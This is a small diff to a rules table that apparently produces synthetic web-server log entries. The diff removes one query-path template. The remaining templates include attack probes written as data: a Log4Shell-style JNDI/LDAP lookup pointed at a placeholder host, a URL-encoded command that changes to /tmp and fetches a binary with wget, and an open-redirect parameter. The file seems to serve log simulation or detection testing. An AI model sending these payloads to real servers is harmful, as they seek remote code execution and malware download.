@@ -20,7 +20,6 @@ RULES: Rules = {
         "/?q=${jndi:ldap://$v4:1389/a}",
         "/shell?cd%20/tmp;wget%20$v4/jaws",
         "/login?next=http%3A%2F%2F$v4%2Fadmin",
-        "/api?q={\\x22ip\\x22:\\x22$v4\\x22}",
         "/app.js?v=$version",
     ],
     "referrer": ["-", "-", "https://$host/", "https://$host/item/$pid", "http://$own4:80/"],
